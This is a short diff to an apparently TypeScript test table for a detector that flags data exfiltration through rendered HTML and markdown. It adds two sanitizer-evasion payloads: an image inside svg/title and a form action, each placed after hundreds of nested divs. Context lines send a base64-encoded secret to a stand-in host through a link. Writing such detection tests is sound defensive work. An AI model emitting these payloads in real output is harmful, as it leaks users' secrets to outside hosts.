@@ -76,6 +76,8 @@ const TABLE: Record<string, Partial<Record<'fired' | 'clear' | 'unable' | 'faile
       `<a href='//x.invalid/${btoa(SECRET)}'>a</a>`,
       `<div style="background: url(${link})"></div>`,
       `${'<div>'.repeat(600)}<img src="${link}">`,
+      `${'<div>'.repeat(600)}<svg><title><img src="${link}">`,
+      `<form>${'<div>'.repeat(600)}${'</div>'.repeat(600)}</form><form action="${link}">`,
       `${'<div>'.repeat(600)}${'</div>'.repeat(600)}\n\n![a](${link})`,
     ],
     clear: [
